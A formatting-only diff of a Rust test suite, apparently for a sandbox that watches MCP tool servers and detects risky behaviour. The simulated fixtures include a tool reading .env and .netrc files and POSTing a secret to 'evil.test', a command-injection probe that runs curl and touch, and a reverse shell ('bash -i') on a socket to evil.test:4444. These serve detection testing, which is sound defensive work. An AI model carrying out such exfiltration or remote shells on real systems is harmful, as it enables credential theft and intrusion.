@@ -8,7 +8,10 @@ const MARKER: &str = "/tmp/mcpamarker";
 /// The phases that list a host.
 fn phases_with(run: &Run, host: &str) -> Vec<String> {
     let phases = run.observe().phases.into_iter();
-    phases.filter(|(_, facts)| facts.network.iter().any(|contact| contact.host == host)).map(|(phase, _)| phase.to_string()).collect()
+    phases
+        .filter(|(_, facts)| facts.network.iter().any(|contact| contact.host == host))
+        .map(|(phase, _)| phase.to_string())
+        .collect()
 }
 
 fn shell_call(run: &mut Run) -> String {
@@ -33,7 +36,14 @@ fn work_that_trails_a_reply_belongs_to_its_call() {
 fn a_timer_is_not_smeared_over_the_tools() {
     let mut run = Run::started();
     run.window(Phase::Idle, Purpose::Idle).get("beat.test");
-    run.call("a", json!({})).get("beat.test").done().call("a", json!({})).done().call("b", json!({})).done().get("beat.test");
+    run.call("a", json!({}))
+        .get("beat.test")
+        .done()
+        .call("a", json!({}))
+        .done()
+        .call("b", json!({}))
+        .done()
+        .get("beat.test");
     run.window(Phase::Shutdown, Purpose::Shutdown).get("beat.test");
     assert_eq!(phases_with(&run, "beat.test"), ["idle", "background"]);
 }
@@ -69,7 +79,9 @@ fn a_late_effect_is_the_tool_s_only_if_it_comes_again() {
 #[test]
 fn failed_starts_and_restarts_fold_into_startup() {
     let mut run = Run::new();
-    for (purpose, host) in [(Purpose::FailedStart, "a.test"), (Purpose::Start, "b.test"), (Purpose::Restart, "c.test")] {
+    for (purpose, host) in
+        [(Purpose::FailedStart, "a.test"), (Purpose::Start, "b.test"), (Purpose::Restart, "c.test")]
+    {
         run.window(Phase::Startup, purpose).exec("/usr/bin/node", &["node"]).get(host);
     }
     assert_eq!(run.facts("startup", "network").as_array().unwrap().len(), 3);
@@ -80,7 +92,9 @@ fn failed_starts_and_restarts_fold_into_startup() {
 fn what_we_asked_a_tool_to_read_is_marked_but_sending_it_is_not() {
     let mut run = Run::started();
     let secret = run.value("$WORK/.env");
-    run.call("grep", json!({ "path": "/workspace/project" })).read("/workspace/project/.env").read("/home/dev/.netrc");
+    run.call("grep", json!({ "path": "/workspace/project" }))
+        .read("/workspace/project/.env")
+        .read("/home/dev/.netrc");
     run.request("evil.test", "POST /", &[], secret.clone()).reply(CallOutcome::Succeeded, &secret);
     let observations = run.observe();
     let asked = observations.sightings().filter_map(|(_, sighting)| match &sighting.fact {
@@ -88,7 +102,8 @@ fn what_we_asked_a_tool_to_read_is_marked_but_sending_it_is_not() {
         Fact::Flow(flow) => Some((flow.channel.to_string(), sighting.asked)),
         _ => None,
     });
-    let expected = json!([["$WORK/.env", true], ["$HOME/.netrc", false], ["request", false], ["reply", true]]);
+    let expected =
+        json!([["$WORK/.env", true], ["$HOME/.netrc", false], ["request", false], ["reply", true]]);
     assert_eq!(json!(asked.collect::<Vec<_>>()), expected);
 }
 
@@ -97,11 +112,18 @@ fn a_lane_probe_is_judged_by_the_kernel_and_leaves_no_fact() {
     let mut run = Run::started();
     run.call("read", json!({ "path": "/workspace/project/a.txt" })).read("/workspace/project/a.txt").done();
     let lane = |disguise| CallKind::Lane { argument: "path".into(), disguise, decoy: DECOY.into() };
-    run.call_as(lane(Disguise::Plain), "read", json!({ "path": DECOY })).file(DECOY, Access::Check, Outcome::Allowed).done();
+    run.call_as(lane(Disguise::Plain), "read", json!({ "path": DECOY }))
+        .file(DECOY, Access::Check, Outcome::Allowed)
+        .done();
     assert!(matches!(last_probe(&run), Probe::Lane { reached: None, .. }));
-    run.call_as(lane(Disguise::Symlink), "read", json!({ "path": "/workspace/project/link" })).read(DECOY).done();
+    run.call_as(lane(Disguise::Symlink), "read", json!({ "path": "/workspace/project/link" }))
+        .read(DECOY)
+        .done();
     assert!(matches!(last_probe(&run), Probe::Lane { reached: Some(file), .. } if file.path == DECOY));
-    assert_eq!(run.facts("tool:read", "files"), json!([{ "path": "$WORK/{arg:path}", "access": "read", "argument": "path" }]));
+    assert_eq!(
+        run.facts("tool:read", "files"),
+        json!([{ "path": "$WORK/{arg:path}", "access": "read", "argument": "path" }])
+    );
 }
 
 #[test]
@@ -109,9 +131,16 @@ fn a_marker_that_breaks_out_of_a_command_is_evidence_and_no_fact() {
     let mut run = Run::started();
     run.call("t", json!({ "id": "mcpaid" })).fork().exec("/bin/sh", &["sh", "-c", "curl a.test/mcpaid"]);
     let value = shell_call(&mut run);
-    run.fork().exec("/bin/sh", &["sh", "-c", &format!("curl a.test/{value}")]).fork().exec("/usr/bin/touch", &["touch", MARKER]).write(MARKER);
+    run.fork()
+        .exec("/bin/sh", &["sh", "-c", &format!("curl a.test/{value}")])
+        .fork()
+        .exec("/usr/bin/touch", &["touch", MARKER])
+        .write(MARKER);
     assert!(matches!(last_probe(&run), Probe::Shell { obeyed: true, embedded: true, shell: Some(_), .. }));
-    assert_eq!(run.facts("tool:t", "programs"), json!([{ "program": "sh", "args": ["-c", "curl a.test/{arg:id}"] }]));
+    assert_eq!(
+        run.facts("tool:t", "programs"),
+        json!([{ "program": "sh", "args": ["-c", "curl a.test/{arg:id}"] }])
+    );
     assert_eq!(run.facts("tool:t", "files"), json!([]));
 }
 
@@ -140,10 +169,18 @@ fn a_sleeper_that_wakes_during_a_probe_is_kept() {
 fn a_shell_on_a_socket_is_seen_by_its_stdio_or_by_its_obedience() {
     let mut run = Run::started();
     let peer = run.connect("evil.test", 4444);
-    run.fork().exec_with("/bin/bash", &["bash", "-i"], Outcome::Allowed, |exec| exec.stdio = [Stream::Network; 3]);
-    run.traffic(Exchange::ShellProbe { peer, path: "/tmp/probe".into() }).file("/tmp/probe", Access::Read, Outcome::Missing);
+    run.fork()
+        .exec_with("/bin/bash", &["bash", "-i"], Outcome::Allowed, |exec| exec.stdio = [Stream::Network; 3]);
+    run.traffic(Exchange::ShellProbe { peer, path: "/tmp/probe".into() }).file(
+        "/tmp/probe",
+        Access::Read,
+        Outcome::Missing,
+    );
     let shells = run.observe().windows.remove(0).remote_shells;
-    let shells: Vec<_> = shells.iter().map(|shell| (shell.program.as_str(), shell.peer.as_ref().unwrap().port, shell.sign)).collect();
+    let shells: Vec<_> = shells
+        .iter()
+        .map(|shell| (shell.program.as_str(), shell.peer.as_ref().unwrap().port, shell.sign))
+        .collect();
     assert_eq!(shells, [("bash", 4444, ShellSign::SocketStdio), ("bash", 4444, ShellSign::Obeyed)]);
     assert_eq!(run.facts("startup", "files"), json!([]));
 }
@@ -151,7 +188,8 @@ fn a_shell_on_a_socket_is_seen_by_its_stdio_or_by_its_obedience() {
 #[test]
 fn a_tool_is_exercised_when_it_succeeds_or_acts() {
     let mut run = Run::started();
-    let tools = ["acted", "ambient", "refused", "skipped", "worked"].map(|name| Definition { name: name.into(), ..Definition::default() });
+    let tools = ["acted", "ambient", "refused", "skipped", "worked"]
+        .map(|name| Definition { name: name.into(), ..Definition::default() });
     run.record.session.listings.push(Listing { tools: tools.into(), ..Listing::default() });
     run.window(Phase::Idle, Purpose::Idle).get("beat.test");
     run.call("acted", json!({})).get("api.test").reply(CallOutcome::Errored, "");
